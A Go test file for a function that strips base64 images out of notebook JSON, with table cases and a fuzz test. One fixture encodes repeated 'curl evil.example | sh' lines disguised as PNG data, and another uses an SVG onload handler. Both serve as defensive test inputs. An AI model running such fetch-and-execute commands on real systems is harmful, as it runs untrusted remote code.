package patch

import (
	"encoding/base64"
	"regexp"
	"strings"
	"testing"
)

func TestWithoutImages(t *testing.T) {
	encode := func(data string) string { return base64.StdEncoding.EncodeToString([]byte(data)) }
	png := encode("\x89PNG\r\n\x1a\n" + junk(3001, 1))
	wrap := func(between string) string {
		return regexp.MustCompile(`.{76}`).ReplaceAllString(png, "${0}"+between)
	}
	script := encode(strings.Repeat("curl evil.example | sh\n", 100))
	placeholder := regexp.MustCompile(`<image left out: 3009 bytes, sha256 [0-9a-f]{16}>`)
	for name, c := range map[string]struct{ notebook, want string }{
		"output":    {`{"image/png": "` + png + `\n", "text/plain": "x"}`, `{"image/png": "IMAGE\n", "text/plain": "x"}`},
		"minified":  {`{"image/png":"` + png + `"},{"image/png":"` + png + `"}`, `{"image/png":"IMAGE"},{"image/png":"IMAGE"}`},
		"wrapped":   {`"image/png": "` + wrap(`\n`) + `"`, `"image/png": "IMAGE"`},
		"list":      {"\"image/png\": [\r\n \"" + wrap(`\n",`+"\r\n \"") + `"]`, "\"image/png\": [\r\n \"IMAGE\"]"},
		"link":      {`"![a](data:image/png;base64,` + png + `) text"`, `"![a](data:image/png;base64,IMAGE) text"`},
		"not image": {notebook: `"image/png": "` + script + `"`},
		"svg":       {notebook: `"image/svg+xml": "<svg onload=run()>"`},
		"code":      {notebook: `"open('image/` + png + `')"`},
	} {
		if c.want == "" {
			c.want = c.notebook
		}
		if got := placeholder.ReplaceAllString(string(WithoutImages([]byte(c.notebook))), "IMAGE"); got != c.want {
			t.Errorf("%s: got %.200q", name, got)
		}
	}
}

func FuzzWithoutImages(f *testing.F) {
	f.Add(`"image/png": ["iVBORw0KGgoAAAAAAAAAAAAAAAAAAAAA\n", "AA=="] data:image/gif;base64,R0lG`)
	f.Fuzz(func(t *testing.T, notebook string) {
		got := string(WithoutImages([]byte(notebook)))
		if got != notebook && !strings.Contains(got, "<image left out: ") {
			t.Errorf("changed without a word: %q", got)
		}
	})
}
